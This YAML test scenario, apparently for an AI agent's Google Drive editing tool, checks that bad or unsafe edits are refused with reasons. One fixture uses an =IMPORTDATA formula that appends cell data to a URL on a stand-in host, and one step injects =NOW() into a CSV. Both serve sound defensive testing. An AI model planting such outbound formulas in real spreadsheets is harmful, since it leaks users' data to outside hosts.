# yaml-language-server: $schema=../../schemas/scenario.schema.json
name: Edits that change nothing
description: An edit that is unclear, or would do harm, is turned down whole, and the answer says why.
tags: [writes]
upstream: rest
world:
  users: [{ email: ana@example.com }, { email: bo@example.com }]
  files:
    - id: book
      sheets:
        - { name: Costs, rows: [[Item, Cost], [Paper, 12]] }
        - { name: Notes, rows: [[Note], [None yet]] }
    - { id: feed, sheets: [{ name: Rates, rows: [[EUR, { formula: '=IMPORTDATA("https://rates.example/?"&A1)' }]] }] }
    - { id: table, mimeType: text/csv, text: "Item,Cost\nPaper,12\n" }
    - { id: latin, mimeType: text/plain, base64: Q2Fm6SBjcuhtZQ== }
    - { id: huge, text: Large., size: 20000000 }
    - { id: doc, mimeType: &doc application/vnd.google-apps.document, text: Net 30. }
    - { id: bos, mimeType: *doc, text: Net 30., owner: bo@example.com, access: { ana@example.com: reader } }
    - { id: folder, mimeType: application/vnd.google-apps.folder }
  picks: { ana@example.com: [book, feed, table, latin, huge, doc, bos, folder] }
steps:
  - policy: { edit: allow, editFiles: picked }
  - { agentEdit: book, with: { values: &ink [[Ink, "30"]] }, expect: invalid_arguments, contains: Notes }
  - { agentEdit: book, with: { sheet: Costs, range: "A2:A3", values: *ink }, expect: invalid_arguments }
  - {
      agentEdit: book,
      with: { sheet: Costs, range: A90000, values: *ink },
      expect: invalid_arguments,
      contains: ends at,
    }
  - { agentEdit: book, with: { sheet: Costs, range: Notes!A2, values: *ink }, expect: invalid_arguments }
  - { agentEdit: book, with: { sheet: Costs, range: A2, values: *ink }, expect: allowed }
  - { read: book, contains: Ink, lacks: Paper }
  - { agentEdit: table, with: { old_text: Paper, new_text: =NOW() }, expect: invalid_arguments }
  - { agentEdit: latin, expect: unsupported_type }
  - { agentEdit: huge, expect: too_large, contains: can be edited }
  - { agentEdit: folder, expect: unsupported_type, contains: This is a folder }
  - { query: folder, expect: unsupported_type, contains: This is a folder }
  - { find: cost, with: { file_ids: [folder] }, expect: unsupported_type, contains: This is a folder }
  - { agentEdit: doc, with: { new_text: More., values: *ink }, expect: invalid_arguments }
  - { agentEdit: doc, with: { old_text: Net, new_text: Net }, expect: invalid_arguments }
  - { agentEdit: bos, expect: drive_refused, contains: make them an editor }

  - drive: { on: docs.documents.batchUpdate, effect: edit, text: Net 45., times: 1 }
  - { agentEdit: doc, with: { old_text: "30", new_text: "60" }, expect: file_changed, note: A person got there first }

  - policy: { writeTo: internal }
  - { agentEdit: feed, with: { values: *ink }, expect: destination_not_approved, note: A formula would send it out }

  - policy: { read: ask }
  - {
      agentEdit: doc,
      with: &miss { old_text: Gross, new_text: Net },
      expect: approval_required,
      note: No match is news,
    }
  - approval: once
  - { agentEdit: doc, with: *miss, expect: invalid_arguments }
